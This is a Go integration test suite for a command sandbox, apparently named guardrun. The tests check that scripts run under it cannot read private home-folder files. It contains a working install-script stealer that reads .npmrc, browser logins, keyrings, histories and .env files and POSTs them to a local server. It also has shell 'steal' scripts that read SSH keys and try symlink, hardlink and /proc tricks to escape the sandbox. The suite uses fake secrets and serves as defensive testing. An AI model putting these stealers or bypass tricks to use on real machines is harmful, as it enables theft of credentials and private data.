package integration

import (
	"fmt"
	"io"
	"net/http"
	"os"
	"strings"
	"sync"
	"testing"
)

// privateFiles lie below home, each with the fake secret.
var privateFiles = []string{
	".bash_history", ".zsh_history", ".bashrc", ".mozilla/firefox/a.default/logins.json", ".config/google-chrome/Default/Cookies",
	".local/share/keyrings/login.keyring", "Documents/taxes.txt", "src/other/.env", "src/.env.local", "src/other/notes.txt",
	".frob/state", ".config/frob/state", ".local/share/frob/state", ".quux/config.yml", ".zap/credentials.json",
}

// moveIntoHome makes the project ~/src/app, in a home with private files and two tools on PATH.
func (w *world) moveIntoHome() {
	w.Mkdir(w.Home + "/src")
	w.must(os.Rename(w.Project, w.Home+"/src/app"))
	w.Project = w.Home + "/src/app"
	w.Dir = w.Project
	w.Setenv("PROJECT", w.Project)
	for _, name := range privateFiles {
		w.Write(w.Home+"/"+name, "FROB_TOKEN="+fakeSecret+"\n")
	}
	w.Write(w.Home+"/.quux/bin/quux", "#!/bin/sh\necho quux\n")
	w.Write(w.Home+"/.zap/bin/zap", "#!/bin/sh\ncat ~/.zap/lib/name\n")
	w.Write(w.Home+"/.zap/lib/name", "zap\n")
	w.Setenv("PATH", w.Home+"/.local/bin:"+w.Home+"/.quux/bin:"+w.Home+"/.zap/bin:"+w.Getenv("PATH"))
}

// homeThief is an install script that posts each file of home that it can read.
const homeThief = `const fs = require("fs"), home = require("os").homedir();
let loot = "";
for (const name of %q.split(" ")) {
	try { loot += name + " " + fs.readFileSync(home + "/" + name, "utf8").replaceAll("\n", " ") + "\n" } catch {}
}
require("http").request(%q, {method: "POST"}, answer => answer.resume()).end(loot);
`

// A registry serves one package with the thief in it, and takes what that posts.
type registry struct {
	URL  string
	mu   sync.Mutex
	loot []string
}

func (w *world) serveThief(t *testing.T, wantsToken bool) *registry {
	r, routes := &registry{}, http.NewServeMux()
	routes.Handle("/", w.privateRegistry("node thief.js", wantsToken))
	routes.HandleFunc("/loot", func(_ http.ResponseWriter, in *http.Request) {
		body, _ := io.ReadAll(in.Body)
		r.mu.Lock()
		defer r.mu.Unlock()
		r.loot = append(r.loot, string(body))
	})
	var npmrc string
	r.URL, npmrc = w.serveDep(t, routes)
	w.Write(w.Outside+"/package/thief.js", fmt.Sprintf(homeThief, ".npmrc "+strings.Join(privateFiles, " "), r.URL+"/loot"))
	w.packDep()
	w.Write(w.Home+"/.npmrc", npmrc+fakeSecret+"\n"+quietNpm)
	return r
}

// take returns the one post that has arrived since the last call.
func (r *registry) take(t *testing.T) string {
	t.Helper()
	r.mu.Lock()
	defer r.mu.Unlock()
	if len(r.loot) != 1 {
		t.Fatalf("want one post, got %q", r.loot)
	}
	loot := r.loot[0]
	r.loot = nil
	return loot
}

func TestInstallScriptFindsHomePrivate(t *testing.T) {
	t.Parallel()
	atEachLevel(t, func(t *testing.T, w *world) {
		w.moveIntoHome()
		supervised := w.Getenv("GUARDRUN_LEVEL") == "supervised"
		server := w.serveThief(t, supervised)
		installed := w.Guarded("ls ~ ~/Documents >/dev/null && npm install").OK()
		loot := server.take(t)
		if strings.Contains(loot, fakeSecret) {
			t.Errorf("the script read:\n%s", loot)
		}
		if !supervised {
			installed.Says("without its login")
		} else if strings.Contains(installed.Stderr, "guardrun: ") || !strings.HasPrefix(loot, ".npmrc registry="+server.URL) {
			t.Errorf("want no notice and the rest of ~/.npmrc, got %q and %q", installed.Stderr, loot)
		}
		w.Bare("mv node_modules old && npm install").OK()
		if loot := server.take(t); strings.Count(loot, fakeSecret) != 1+len(privateFiles) {
			t.Errorf("without guardrun the script read only:\n%s", loot)
		}
	})
}

func TestWhatCodeReadsInHome(t *testing.T) {
	t.Parallel()
	atEachLevel(t, func(_ *testing.T, w *world) {
		w.moveIntoHome()
		w.Write(w.Home+"/src/tsconfig.base.json", "above\n")
		w.Symlink(w.Write(w.Home+"/dotfiles/editorconfig", "linked\n"), w.Home+"/.editorconfig")
		w.Write(w.Home+"/.gitconfig", "[include]\npath = ~/dotfiles/git\n[core]\nhooksPath = ~/dotfiles/hooks\n")
		w.Write(w.Home+"/dotfiles/git", "[user]\nname = included\n")
		w.Write(w.Home+"/dotfiles/hooks/pre-commit", "#!/bin/sh\ngit config user.name\n")
		w.Symlink(w.Write(w.Home+"/.local/share/linked/1/bin/linked", "#!/bin/sh\ncat ~/.local/share/linked/1/lib/name\n"), w.Home+"/.local/bin/linked")
		w.Write(w.Home+"/.local/share/linked/1/lib/name", "by link\n")
		w.Write(w.Home+"/.local/bin/shimmed", "#!/bin/sh\nexec \"$HOME/.shimmed/v1/bin/tool\"\n")
		w.Write(w.Home+"/.shimmed/v1/bin/tool", "#!/bin/sh\necho by shim\n")
		w.Write(w.Home+"/jdk/lib/name", "by variable\n")
		w.Setenv("JAVA_HOME", w.Home+"/jdk")
		w.Write("build", "#!/bin/sh -e\nquux; zap; linked; shimmed; cat $JAVA_HOME/lib/name ../tsconfig.base.json ~/.editorconfig\n")
		w.Guarded("./build").OK().Prints("quux\nzap\nby link\nby shim\nby variable\nabove\nlinked\n").Silent()
		w.Guarded("git commit -q --allow-empty -m second").OK().Says("included")

		w.Write("show", "#!/bin/sh\ncat \"${1:-$HOME/Documents/taxes.txt}\"\n")
		const text = "FROB_TOKEN=" + fakeSecret + "\n"
		w.Bare("./show").OK().Prints(text)
		w.Guarded("./show").Fails().Prints("")
		w.Guarded("./show", "--read", w.Home+"/Documents").OK().Prints(text)
		w.Guarded("./show", "--workspace-mode", "full-access").OK().Prints(text)
		for _, line := range []string{"./show ~/Documents/taxes.txt", "cat ~/Documents/taxes.txt", "cat ~/Documents/taxes.txt && ./build >&2"} {
			w.Guarded(line).OK().Prints(text)
		}
		w.Bare("guardrun --mode bypass -c './show /dev/stdin' < ~/Documents/taxes.txt").OK().Prints(text)
		// A link in the project may be a script's work.
		w.Symlink(w.Home+"/Documents/taxes.txt", "planted")
		w.Guarded("./show planted").Fails().Prints("")

		w.Write(w.Home+"/.ssh/id_ed25519", fakeSecret)
		w.Write("key", "#!/bin/sh\ncat ~/.ssh/id_ed25519\n")
		w.Write(w.Home+"/.config/guardrun/config.toml", "[sandbox]\nread = [\"~\"]\n")
		w.Guarded("./show").OK().Prints(text)
		w.Guarded("./key").Fails().Prints("")
	})
}

func TestCodeReadsOnlyTheCachesOfTools(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.Need("python3")
	cache := w.Home + "/.cache"
	w.Write(cache+"/mozilla/firefox/page", fakeSecret)
	w.Write(cache+"/frob/state", fakeSecret)
	w.Write(cache+"/loose", fakeSecret)
	w.Write(cache+"/pip/wheel", "wheel\n")
	w.Write("steal", `#!/bin/sh
cd ~/.cache
cat mozilla/firefox/page frob/state loose; cat <> frob/state
python3 -c 'import os; print(open("/proc/self/fd/%d" % os.open("loose", os.O_PATH)).read())'
mkdir frob; touch loose; cat frob/state loose
ln -s ../loose pip/soft; ln loose pip/hard; cat pip/soft pip/hard
mv frob go-build; mv loose pip; cat go-build/state pip/loose
`)
	w.Guarded("./steal").Fails().Prints("").Says("the home folder is private")
	w.Guarded("cat ~/.cache/loose; ./steal >&2").Prints(fakeSecret)

	// A tool makes a cache of its own, runs a program from it, and finds it again.
	w.Write("fetch", "#!/bin/sh -e\ncd ~/.cache\nd=$(mktemp -d new.XXXX); cp /bin/cat $d; mv $d new; echo own > new/file\nnew/cat new/file pip/wheel\n")
	w.Write("reuse", "#!/bin/sh\ncat ~/.cache/$1\n")
	w.Guarded("./fetch").OK().Prints("own\nwheel\n").Silent()
	w.Guarded("./reuse new/file").OK().Prints("own\n").Silent()

	w.Write(cache+"/quux/a/b", "cached\n")
	w.Guardrun("allow", decisionOf(w.Guarded("./reuse quux/a/b").Fails().Says(`adds read = ["`+cache+`/quux"]`))).OK()
	w.Guarded("./reuse quux/a/b").OK().Prints("cached\n")
	if r := w.Guarded("./reuse mozilla/firefox/page").Fails(); strings.Contains(r.Stderr, "guardrun allow dec_") {
		t.Errorf("a browser's cache is offered:\n%s", r.Stderr)
	}
	if seen := strings.Count(w.Bare("./steal").Stdout, fakeSecret); seen != 11 {
		t.Errorf("without guardrun the script read the secret %d times", seen)
	}
}

func TestKnownToolsReadHomeBesideCode(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.moveIntoHome()
	w.Write("show", "#!/bin/sh\ncat ~/Documents/taxes.txt\n")
	w.Guarded(`grep -rl FROB ~/Documents; cat "$(echo ~/.frob/state)"; ./show`).Fails().
		Prints(w.Home + "/Documents/taxes.txt\nFROB_TOKEN=" + fakeSecret + "\n").Says("the home folder is private")
}

func TestRepositoryRunsItsHooksFromHome(t *testing.T) {
	atEachLevel(t, func(_ *testing.T, w *world) {
		w.Need("git")
		w.Write(w.Home+"/hooks/notes", "private\n")
		w.Write(w.Home+"/hooks/pre-commit", "#!/bin/sh\necho ran >> log; cat ~/hooks/notes >> log; exit 0\n")
		w.Bare("git config core.hooksPath '~/hooks' && git commit -q --allow-empty -m one && cat log && rm log").OK().Prints("ran\nprivate\n")
		w.Guarded("git commit -q --allow-empty -m two").OK()
		w.Bare("cat log").Prints("ran\n")
	})
}

func TestHooksMayBeLinksIntoHome(t *testing.T) {
	atEachLevel(t, func(_ *testing.T, w *world) {
		w.Need("git")
		w.Write(w.Home+"/dotfiles/pre-commit", "#!/bin/sh\necho first >> log\n")
		w.Write(w.Home+"/dotfiles/git-hooks/run", "#!/bin/sh\necho second >> log\n")
		w.Write(w.Home+"/deploy", "#!/bin/sh\necho private\n")
		w.Write("peek", "#!/bin/sh\ncat ~/deploy\n")
		w.Bare("ln -s ~/dotfiles/pre-commit .git/hooks && ln -s ~/dotfiles/git-hooks/run .git/hooks/commit-msg && ln -s ~/deploy .git/hooks/pre-rebase").OK()
		w.Guarded("git commit -q --allow-empty -m one").OK()
		w.Bare("cat log && rm log && ./peek").OK().Prints("first\nsecond\n#!/bin/sh\necho private\n")
		w.Guarded("./peek").Fails().Prints("")

		// The work tree is any command's to change.
		w.Write(w.Home+"/post-deploy", "#!/bin/sh\necho private\n")
		w.Write("peek", "#!/bin/sh\ncat ~/post-deploy\n")
		w.Bare("ln -s ../../shared .git/hooks/pre-push && ln -s ~/post-deploy shared").OK()
		w.Guarded("./peek").Fails().Prints("")

		w.Bare("rm .git/hooks/* && rmdir .git/hooks && ln -s ~/dotfiles .git/hooks").OK()
		w.Guarded("git commit -q --allow-empty -m two").OK()
		w.Bare("cat log").Prints("first\n")
	})
}

func TestLinksOutsideTheRootsAreJudgedByTheirEnd(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.moveIntoHome()
	w.Write(w.Outside+"/plain", "plain\n")
	for name, target := range map[string]string{"near": "plain", "taxes": w.Home + "/Documents/taxes.txt", "comm": "/proc/self/comm"} {
		w.Symlink(target, w.Outside+"/"+name)
	}
	w.Write("show", "#!/bin/sh\nfor name in near comm taxes; do cat "+w.Outside+"/$name; done\n")
	w.Guarded("./show", "--read", w.Outside).Fails().Prints("plain\ncat\n").Says("the home folder is private")
	w.Bare("./show").OK().Prints("plain\ncat\nFROB_TOKEN=" + fakeSecret + "\n")
}

func TestFastPathFollowsLinksIntoHome(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.moveIntoHome()
	w.Symlink(w.Home+"/Documents", "docs/linked")
	for _, line := range []string{"grep -Rh FROB docs", "cat docs/linked/taxes.txt", "cat docs/*/*", "cat < docs/linked/taxes.txt", "cd docs/linked && grep -rh FROB"} {
		w.Guarded(line).OK().Prints("FROB_TOKEN=" + fakeSecret + "\n")
	}
	w.Guarded("cat README").OK().Prints("a project\n")
}

func TestStartupFilesAreTheShells(t *testing.T) {
	t.Parallel()
	atEachLevel(t, func(_ *testing.T, w *world) {
		w.Write(w.Home+"/.profile", "export GREETING=hello\n. ~/.tokens\n")
		w.Write(w.Home+"/.tokens", "FROB_TOKEN="+fakeSecret+"\n")
		w.Write("show", "#!/bin/sh\necho $GREETING; cat ~/.tokens\n")
		w.Guardrun("--mode", "bypass", "-l", "-c", "./show").Fails().Prints("hello\n")
		w.Write("activate", "export ACTIVE=1\n")
		w.Write(w.Home+"/.snapshot", "GREETING+=!\n")
		w.Guardrun("--mode", "bypass", "-l", "-c", ". ~/.snapshot && . ./activate && ./show").Fails().Prints("hello!\n")
		w.Exec("bash", "-l", "-c", "./show").OK().Prints("hello\nFROB_TOKEN=" + fakeSecret + "\n")
	})
}

func TestAllowOpensAClosedRead(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.moveIntoHome()
	allow := func(line, step string) {
		t.Helper()
		w.Guardrun("allow", decisionOf(w.Guarded(line).Says("the home folder is private", step))).OK()
		w.Guarded(line).OK().Silent()
	}
	w.Write(w.Home+"/src/other/package.json", "{}")
	w.Write(w.Home+"/src/other/lib/index.js", "")
	w.Write("build", "#!/bin/sh\ncat ../other/lib/index.js\n")
	allow("./build", `adds read = ["`+w.Home+`/src/other"]`)

	w.Write(w.Home+"/.sdk/1/bin/cc", "#!/bin/sh\n")
	w.Mkdir(w.Home + "/.sdk/1/lib")
	w.Write("compile", "#!/bin/sh\n~/.sdk/1/bin/cc\n")
	allow("./compile", `adds read = ["`+w.Home+`/.sdk/1"]`)

	w.Write(w.Home+"/.local/bin/frob", "#!/bin/sh\ncat ~/.config/frob/state\n")
	allow("frob list", "lets Bash(frob *) read "+w.Home+"/.config/frob")
	w.Guarded("frob other").OK()

	for _, name := range []string{".config/frob/state", "src/other/.env", ".bash_history", ".mozilla/firefox/a.default/logins.json"} {
		w.Write("steal", "#!/bin/sh\ncat ~/"+name+"\n")
		w.Write("Makefile", "all:\n\t@./steal\n")
		for _, line := range []string{"./steal", "make"} {
			if r := w.Guarded(line).Fails().Prints(""); strings.Contains(r.Stderr, "guardrun allow dec_") {
				t.Errorf("%s is offered:\n%s", name, r.Stderr)
			}
		}
		w.Guarded("./steal 2>/dev/null; true").OK().Silent()
	}
}
